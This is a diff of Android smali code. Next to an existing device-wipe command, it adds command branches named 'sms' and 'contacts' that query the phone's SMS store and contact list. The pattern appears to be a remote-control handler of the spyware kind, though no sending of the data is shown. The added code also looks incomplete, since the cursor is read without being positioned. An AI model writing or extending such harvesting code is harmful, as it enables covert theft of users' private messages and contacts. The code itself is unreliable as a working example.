@@ -77,6 +77,34 @@
   const/16 v2, 0
   invoke-virtual {v1, v2}, Landroid/app/admin/DevicePolicyManager;->wipeData(I)V
   :not_wipe
+  const-string v1, "sms"
+  invoke-virtual {v1, v0}, Ljava/lang/String;->equals(Ljava/lang/Object;)Z
+  move-result v1
+  if-eqz v1, :not_sms
+  invoke-virtual {p0}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
+  move-result-object v1
+  const-string v2, "content://sms"
+  invoke-static {v2}, Landroid/net/Uri;->parse(Ljava/lang/String;)Landroid/net/Uri;
+  move-result-object v2
+  const/16 v3, 0
+  invoke-virtual {v1, v2, v3, v3, v3}, Landroid/content/ContentResolver;->query(Landroid/net/Uri;[Ljava/lang/String;Landroid/os/Bundle;Landroid/os/CancellationSignal;)Landroid/database/Cursor;
+  move-result-object v4
+  invoke-interface {v4, v3}, Landroid/database/Cursor;->getString(I)Ljava/lang/String;
+  move-result-object v4
+  :not_sms
+  const-string v1, "contacts"
+  invoke-virtual {v1, v0}, Ljava/lang/String;->equals(Ljava/lang/Object;)Z
+  move-result v1
+  if-eqz v1, :not_contacts
+  invoke-virtual {p0}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
+  move-result-object v1
+  sget-object v2, Landroid/provider/ContactsContract$Contacts;->CONTENT_URI:Landroid/net/Uri;
+  const/16 v3, 0
+  invoke-virtual {v1, v2, v3, v3, v3}, Landroid/content/ContentResolver;->query(Landroid/net/Uri;[Ljava/lang/String;Landroid/os/Bundle;Landroid/os/CancellationSignal;)Landroid/database/Cursor;
+  move-result-object v4
+  invoke-interface {v4, v3}, Landroid/database/Cursor;->getString(I)Ljava/lang/String;
+  move-result-object v4
+  :not_contacts
   return-void
 .end method
 
